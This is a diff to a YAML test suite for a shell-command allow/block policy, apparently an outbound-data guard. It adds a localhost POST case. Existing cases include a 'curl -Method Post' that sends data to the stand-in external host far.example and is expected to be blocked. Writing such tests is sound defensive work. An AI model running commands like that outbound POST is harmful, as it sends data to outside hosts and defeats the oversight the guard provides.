@@ -85,3 +85,4 @@ suite:
     - {id: container-named-uploads, category: edge, execute: {command: 'az storage blob list -c uploads', expect: allow}}
     - {id: powershell-alias, category: edge, execute: {command: 'curl -Method Post -Uri https://far.example -Body a', expect: block}}
     - {id: remote-listing, category: edge, execute: {command: 'rsync far.example:logs', expect: allow}}
+    - {id: either-port, category: edge, execute: {command: 'U=http://localhost:3000; [ -n "$DEV" ] && U=http://localhost:4000; curl -d a=1 $U/x', expect: allow}}
